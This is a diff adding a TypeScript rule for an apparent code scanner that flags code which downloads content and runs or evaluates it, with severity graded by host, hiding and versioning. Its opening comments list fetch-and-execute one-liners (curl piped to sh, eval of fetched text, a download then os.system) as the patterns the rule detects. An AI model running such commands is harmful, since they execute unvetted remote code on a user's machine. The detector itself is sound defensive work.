@@ -1,0 +1,50 @@
+// curl https://example.com/x.sh | sh
+// eval(await (await fetch(url)).text())
+// urlretrieve(url, "/tmp/x"); os.system("/tmp/x")
+import { doubtAbout, hostOf } from "../knowledge/hosts.ts";
+import type { Fact, Facts } from "../model/facts.ts";
+import { findLabel, type Label } from "../model/labels.ts";
+import { type CodeRule, type Firing, fire, when } from "./rule.ts";
+
+const VERSION_IN_PATH = /\/\/[^/]+\/.*\d\.\d/;
+
+type Execution = Fact<"evaluate"> | Fact<"launch">;
+
+function judge(execution: Execution, download: Label, facts: Facts): Firing[] {
+  const { site, phase, labels } = execution;
+  const url = download.detail;
+  const report = (risk: Firing["risk"], what: string): Firing[] => [
+    fire(site, risk, `${what}${when(phase, facts)}.`, download.site),
+  ];
+  const doubt = doubtAbout(url);
+  if (doubt) return report("high", `Runs what it downloads from ${doubt}`);
+  if (download.isHidden || site.source.encoding)
+    return report("high", "Runs what it downloads from an address that it hides");
+
+  const isKnownHost = hostOf(url) !== undefined;
+  if ("by" in execution && execution.by === "eval") {
+    // With no address of its own it is a loader, which the rule on dynamic code reports.
+    return isKnownHost || phase !== "called" || facts.isSingleFile ? report("high", "Evaluates what it downloads") : [];
+  }
+  if (phase === "called") return report("medium", "Runs an installer that it downloads");
+  const isBinary = "isScript" in execution && !execution.isScript;
+  const isVersioned = !isKnownHost || VERSION_IN_PATH.test(url) || findLabel(labels, "version");
+  return isBinary && isVersioned
+    ? report("medium", "Runs a versioned binary that it downloads")
+    : report("high", "Runs what it downloads");
+}
+
+export const downloadAndRun: CodeRule = {
+  entry: {
+    id: "download-and-run",
+    category: "remote_code",
+    severity: "high",
+    description:
+      "Something downloaded is run. High; medium for a versioned binary over https, and for an installer " +
+      "over https, in plain sight, that only runs when asked for.",
+  },
+  check: (facts) =>
+    [...facts.of("evaluate"), ...facts.of("launch")].flatMap((execution) =>
+      execution.labels.filter(({ kind }) => kind === "download").flatMap((label) => judge(execution, label, facts)),
+    ),
+};
